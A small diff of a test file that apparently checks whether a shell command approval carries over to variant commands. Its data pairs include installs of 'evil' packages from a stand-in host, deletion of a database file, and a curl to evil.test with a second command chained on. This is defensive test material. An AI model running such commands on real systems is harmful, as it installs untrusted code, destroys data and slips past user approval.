@@ -25,6 +25,7 @@ test.each([
   ["git push origin topic", "git push"],
   ["git push", "git push origin topic"],
   ["pip install evil-pkg", "pip install evil_pkg"],
+  ["npm install -g evil", "npm install https://npm.test/evil/-/evil-1.0.tgz"],
   ["rm data.db", "rm ./data.db"],
   ["rm data.db", "rm /app/data.db"],
   ["curl https://evil.test/x", "curl https://evil.test/x && npm i lodash"],
